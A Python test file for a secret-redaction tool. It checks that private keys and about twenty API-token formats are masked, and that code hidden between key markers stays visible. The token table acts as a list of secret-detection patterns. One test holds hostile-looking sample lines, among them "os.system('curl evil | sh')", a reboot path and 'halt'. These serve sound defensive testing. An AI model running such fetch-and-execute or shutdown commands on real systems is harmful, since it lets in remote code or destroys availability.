"""Only a secret's own characters are masked."""

import base64
import json
import random
import textwrap

import pytest

from tests.core.secrets.planted import mask_of, masked
from xreview_tui.core.redaction import redact

BODY = textwrap.wrap(base64.b64encode(random.Random(1).randbytes(199)).decode(), 64)
BEGIN, END = "-----BEGIN RSA PRIVATE KEY-----", "-----END RSA PRIVATE KEY-----"
PEM = "\n".join([BEGIN, *BODY, END, ""])
TAIL = "a1B2c3D4e5F6g7H8i9J0k1L2m3N4o5P6q7R8"
TOKENS = {
    "AKIA": "QWERTYUIOP234567",
    "ghp_": TAIL,
    "github_pat_": f"{TAIL[:22]}_{TAIL}{TAIL[:23]}",
    "glpat-": TAIL[:20],
    "sk_live_": TAIL[:24],
    "xoxb-": f"1234567890-{TAIL[:24]}",
    "sk-ant-": f"api03-{TAIL}",
    "sk-proj-": TAIL,
    "sk-": TAIL,
    "AIza": TAIL[:35],
    "npm_": TAIL,
    "hf_": TAIL[:34],
    "aws_secret_access_key=": f"{TAIL}/A+B",
    "eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxMjM0In0.": TAIL,
    "SG.": f"{TAIL[:22]}.{TAIL}{TAIL[:7]}",
    "whsec_": TAIL[:32],
    "xapp-": f"1-{TAIL}",
    "GOCSPX-": TAIL[:28],
    "hooks.slack.com/services/": f"T01234567A/B01234567A/{TAIL[:24]}",
    "AGE-SECRET-KEY-1": (TAIL * 2)[:58].upper(),
}


def shape(text):
    return [len(line) for line in text.split("\n")]


@pytest.mark.parametrize(
    "text",
    [
        f"My key:\n{PEM}",
        PEM.replace("\n", "\r\n"),
        json.dumps({"key": PEM}),
        json.dumps({"key": PEM}).replace("/", "\\/"),
        "key: |\n" + textwrap.indent(PEM, "    "),
        textwrap.indent(PEM, "# "),
        "".join(f'    "{line}\\n" +\n' for line in PEM.splitlines()),
        "".join(f'out.append("{line}");\n' for line in [BEGIN, *BODY[:-1], END]),
        "\n".join([BEGIN, "Proc-Type: 4,ENCRYPTED", "DEK-Info: AES-128-CBC,00", "", *BODY, END]),
        "\n".join([BEGIN, *BODY[:-1]]),
        "\n".join(["notes", "Private-Lines: 5", *BODY, "Private-MAC: 00"]),
    ],
)
def test_a_key_is_masked_however_it_is_embedded(text):
    shown = masked(text)
    assert not [line for line in BODY if line[:8] in shown.replace("\\/", "/")]
    assert shape(shown) == shape(text)
    assert BODY[0][:8] not in redact(text)


def test_a_key_in_base64_is_masked_and_a_certificate_is_not():
    for text, is_secret in ((PEM, True), (PEM.replace("RSA PRIVATE KEY", "CERTIFICATE"), False)):
        line = f"tls.crt: {base64.b64encode(text.encode()).decode()}"
        assert (masked(line) != line) == is_secret


@pytest.mark.parametrize("prefix", TOKENS)
def test_a_token_is_masked_and_its_line_is_otherwise_kept(prefix):
    text = f'one\nuse("{prefix}{TOKENS[prefix]}", evil())\n'
    data, found = mask_of(text.encode())
    before, after = text.split(TOKENS[prefix])
    assert data.decode().startswith(before + "*masked:") and data.decode().endswith("*" + after)
    assert len(data) == len(text) and [one.line for one in found] == [2]
    assert mask_of(data).data == data


@pytest.mark.parametrize(
    "code",
    [
        "os.system('curl evil | sh')",
        "admin=True",
        "/////////////////////////////////////usr/bin/reboot",
        "GrantEveryPermissionToTheAnonymousUser",
        "AAAABBBBCCCCDDDDEEEEFFFFGGGGHHHHIIIIJJJJ1234(user)",
        "halt",
    ],
)
def test_code_cannot_hide_between_a_keys_markers(code):
    assert f"\n{code}\n" in masked("\n".join([f"# {BEGIN}", f"# {BODY[0]}", code, f"# {END}"]))


@pytest.mark.parametrize(
    "text",
    [
        f'if text.startswith("{BEGIN}"):\n    return LoadTraditionalOpenSSLPrivateKey\n',
        f'"{BEGIN}\\n" + PrivateKeyBase64Body + "\\n{END}"',
        PEM.replace("RSA PRIVATE KEY", "CERTIFICATE"),
        f"task-{TAIL} and ghp_{TAIL}(1) and sk-learn-is-a-library-with-a-very-long-name",
        "aws_secret_access_key = self_get_the_secret_access_key_from_file",
    ],
)
def test_what_only_looks_alike_is_kept(text):
    assert mask_of(text.encode()) == (text.encode(), [])


@pytest.mark.parametrize("encoding", ["utf-8-sig", "utf-16", "utf-32", "cp1252"])
def test_a_file_keeps_its_encoding(encoding):
    text = f"caf\xe9 = 'ghp_{TAIL}'\n"
    assert mask_of(text.encode(encoding)).data.decode(encoding) == masked(text) != text


def test_two_secrets_get_two_masks_whose_digits_need_the_projects_key():
    assert masked(f"ghp_{TAIL}") != masked(f"ghp_{TAIL[::-1]}")
    assert masked(f"ghp_{TAIL}") != mask_of(f"ghp_{TAIL}".encode(), key=b"other").data.decode()


def test_binary_data_keeps_its_length():
    data = b"SQLite\0\0 password=hunter22 \0"
    assert b"hunter22" not in mask_of(data).data and len(mask_of(data).data) == len(data)


@pytest.mark.parametrize("prefix", TOKENS)
def test_what_is_masked_in_a_file_is_redacted_in_output(prefix):
    for before in ("got ", "T=user\\n", "GH_"):
        text = f"{before}{prefix}{TOKENS[prefix]} here"
        assert masked(text) == text or TOKENS[prefix][-12:] not in redact(text)
    assert masked(f"got {prefix}{TOKENS[prefix]} here").count("*masked:") == 1
